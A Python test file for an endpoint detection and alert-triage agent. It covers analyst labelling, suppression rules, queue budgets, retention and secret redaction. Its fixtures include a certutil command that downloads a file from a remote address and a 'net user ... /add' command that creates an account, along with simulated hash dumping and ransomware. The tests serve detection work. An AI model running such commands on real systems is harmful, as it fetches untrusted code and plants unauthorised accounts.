import json
import stat
import time

import pytest

from agent.config import Limits, SuppressionRule
from agent.sinks.journal import flush_journal
from agent.store import answers, outbox, queue
from agent.store.database import Database
from agent.store.findings import report_records
from agent.store.labels import select_labels
from agent.store.retention import apply_retention
from feature_spec.errors import InputError
from tests.support.other_shapes import anyrun_report
from tests.support.pipeline import Bench
from tests.support.stories import BEGAN, Story


def published(bench, prefix="vedette/alerts"):
    return [
        json.loads(row[0])
        for row in bench.database.rows("SELECT payload FROM outbox WHERE topic LIKE ? ORDER BY id", prefix + "%")
    ]


def label_first_item(bench, verdict, analyst="ann"):
    return answers.label_target(bench.database, queue.ranked_items(bench.database)[0].case.uid[:8], verdict, analyst)


def first_uid(bench):
    return bench.findings[0]["finding_info"]["uid"]


def test_processes_that_behave_alike_are_one_item_and_one_answer_covers_them():
    bench = Bench().feed(
        *(Story(host).doubtful(f"Sync-{n}") for n, host in enumerate("abc")), Story("d").doubtful("Other")
    )
    assert sorted((item.covers, item.hosts) for item in queue.ranked_items(bench.database)) == [(1, 1), (3, 3)]
    group = max(queue.ranked_items(bench.database), key=lambda item: item.covers)
    answer = answers.label_target(bench.database, group.case.uid, "benign", "ann")
    bench.feed(Story("e").doubtful("Sync-9"))
    assert (answer.covered, queue.depth(bench.database), bench.database.counters()["cases.dismissed"]) == (3, 1, 4)
    answers.undo(bench.database, answer.id)
    assert sorted(item.covers for item in queue.ranked_items(bench.database)) == [1, 4]


def test_a_malicious_answer_raises_findings_now_and_later():
    bench = Bench().feed(Story("a").doubtful())
    label_first_item(bench, "malicious")
    bench.feed(Story("b").doubtful())
    assert [(one["device"]["hostname"], one["unmapped"]["status"]) for one in published(bench)] == [
        ("a", "confirmed"),
        ("b", "confirmed"),
    ]


def test_dismissing_a_finding_publishes_its_closing_and_quiets_its_like():
    bench = Bench().feed(Story("a").leave_notes())
    uid = first_uid(bench)
    answers.label_target(bench.database, uid, "benign", "ann", "a drill")
    bench.feed(Story("b").leave_notes())
    last = published(bench)[-1]
    assert (last["finding_info"]["uid"], last["activity_id"], last["status_detail"]) == (
        uid,
        3,
        "Labelled benign by ann: a drill",
    )
    assert bench.findings == []


def test_a_benign_label_does_not_excuse_what_the_analyst_never_saw():
    bench = Bench().feed(Story("a").leave_notes())
    answers.label_target(bench.database, first_uid(bench), "benign", "ann")
    assert bench.feed(Story("b").encrypt()).detectors == ["ransomware"]


def test_a_benign_label_does_not_cover_another_address():
    def fetch(host, address):
        return Story(host).run(f"certutil -urlcache -f http://{address}/a a")

    bench = Bench().feed(fetch("a", "10.0.0.1"))
    answers.label_target(bench.database, first_uid(bench), "benign", "ann")
    bench.feed(fetch("b", "10.0.0.1"), fetch("c", "203.0.113.9"))
    assert [finding["device"]["hostname"] for finding in bench.findings] == ["c"]


def test_a_correction_keeps_both_answers_and_the_newer_decides():
    bench = Bench().feed(Story().dump_hashes())
    uid = first_uid(bench)
    answers.label_target(bench.database, uid, "benign", "ann")
    correction = answers.label_target(bench.database, uid, "malicious", "bob")
    assert [label.analyst for label in select_labels(bench.database)] == ["bob", "ann"]
    assert bench.findings[0]["unmapped"]["status"] == "confirmed"
    answers.undo(bench.database, correction.id)
    assert bench.findings == []


def test_a_report_gets_one_verdict_and_its_label_goes_to_the_samples_tree():
    story = Story().encrypt()
    story.start("C:\\Windows\\System32\\conhost.exe", parent=story.events[0])
    report = json.dumps(anyrun_report(story.events, task="task-1")).encode()
    bench = Bench().feed(report, report)
    assert [(one["task"], one["verdict"], one["sha256"]) for one in published(bench, "vedette/verdicts")] == [
        ("task-1", "alert", "ab" * 32)
    ]
    assert bench.findings[0]["unmapped"]["sample"]["link"].endswith("task-1")
    answers.label_target(bench.database, "task-1", "malicious", "ann")
    assert [(label.slot, label.case.snapshot.who.pid) for label in select_labels(bench.database, with_cases=True)] == [
        ("ransomware", 1000)
    ]
    answers.label_target(bench.database, "task-1", "benign", "ann")
    assert [(one["verdict"], one["label"]) for one in report_records(bench.database)] == [("quiet", "benign")]
    assert published(bench, "vedette/verdicts")[-1]["verdict"] == "quiet"


def test_a_suppression_hides_at_once_is_counted_and_gives_back():
    bench = Bench().feed(Story("build-1").dump_hashes(), Story("desk").dump_hashes())
    rule = SuppressionRule(host="BUILD-*", image="reg.exe", reason="image builds", expires="2999-01-01")
    assert answers.suppress(bench.database, rule, "ann") == 1
    bench.feed(Story("build-2").dump_hashes())
    assert ([one["device"]["hostname"] for one in bench.findings], bench.database.counters()["cases.suppressed"]) == (
        ["desk"],
        2,
    )
    assert answers.lift_suppression(bench.database, 1) == 2
    assert len(bench.findings) == 3


def test_an_expired_suppression_hides_nothing():
    bench = Bench()
    answers.sync_suppressions(bench.database, [SuppressionRule(image="reg.exe", reason="old", expires="2001-01-01")])
    assert len(bench.feed(Story().dump_hashes()).findings) == 1


def many_questions(host, count):
    story = Story(host)
    for number in range(count):
        story.doubtful(f"{host}{chr(97 + number % 26) * (1 + number // 26)}")
    return story


def test_the_queue_keeps_to_its_daily_budget_and_its_cap_and_the_noisy_host_pays():
    bench = Bench()
    bench.database.set_setting("queue", {"daily_budget": 3, "cap": 10})
    bench.feed(many_questions("calm", 2), many_questions("noisy", 30))
    hosts = [item.case.snapshot.host for item in queue.ranked_items(bench.database, 100)]
    assert (hosts.count("calm"), len(hosts), bench.database.counters()["queue.over_cap"]) == (2, 10, 22)
    label_first_item(bench, "benign")
    assert len(queue.ranked_items(bench.database)) == 2


def test_novelty_and_audit_get_their_share_of_the_queue():
    crowd = Story("crowd")
    for _ in range(4000):
        crowd.start("C:\\Windows\\System32\\conhost.exe")
    bench = Bench().feed(many_questions("a", 30), crowd)
    assert "audit" in [item.case.why for item in queue.ranked_items(bench.database, 10)]


def test_one_hosts_flood_does_not_hold_back_anothers_alert():
    flood = Story("noisy")
    for _ in range(200):
        flood.dump_hashes()
    bench = Bench().feed(flood, Story("calm", began=BEGAN + 99).dump_hashes())
    assert [row["lane"] for row in outbox.next_messages(bench.database, 2, [], [])] == ["noisy", "calm"]


def test_retention_removes_old_findings_and_never_a_label(monkeypatch, tmp_path):
    bench = Bench(tmp_path).feed(Story().dump_hashes(), Story("b").doubtful())
    answers.label_target(bench.database, first_uid(bench), "malicious", "ann")
    later = time.time() + 91 * 86400
    monkeypatch.setattr(time, "time", lambda: later)
    apply_retention(bench.database, Limits())
    assert (bench.findings, queue.depth(bench.database), bench.database.counters()["retention.cases"]) == ([], 0, 2)
    assert select_labels(bench.database, with_cases=True)[0].case.snapshot.facts["hive_copied"] == 1


def test_the_journal_finishes_a_write_that_was_cut_off(tmp_path):
    bench = Bench(tmp_path).feed(Story().dump_hashes().dump_hashes())
    whole = b"".join(row[0] for row in bench.database.rows("SELECT line FROM journal"))
    (tmp_path / "findings.jsonl").write_bytes(whole[: len(whole) * 2 // 3])
    flush_journal(bench.database)
    assert (tmp_path / "findings.jsonl").read_bytes() == whole


@pytest.mark.parametrize(("given", "folder_mode", "file_mode"), [(0o755, 0o700, 0o600), (0o2775, 0o2770, 0o660)])
def test_the_state_is_private_or_shared_with_its_group_alone(tmp_path, given, folder_mode, file_mode):
    tmp_path.chmod(given)
    bench = Bench(tmp_path).feed(Story().dump_hashes())
    flush_journal(bench.database)
    assert stat.S_IMODE(tmp_path.stat().st_mode) == folder_mode
    assert {stat.S_IMODE(path.stat().st_mode) for path in tmp_path.iterdir()} == {file_mode}


def test_no_secret_reaches_the_state(tmp_path):
    story = Story().run("net user backup hunter2 /add")
    bench = Bench(tmp_path).feed(story.lines())
    flush_journal(bench.database)
    assert "net.exe user backup *** /add" in bench.findings[0]["evidences"][0]["process"]["cmd_line"]
    assert not any(b"hunter2" in path.read_bytes() for path in tmp_path.iterdir())


def test_a_state_of_a_later_format_is_refused(tmp_path):
    Database(tmp_path).execute("PRAGMA user_version = 2")
    with pytest.raises(InputError, match="format 2"):
        Database(tmp_path)
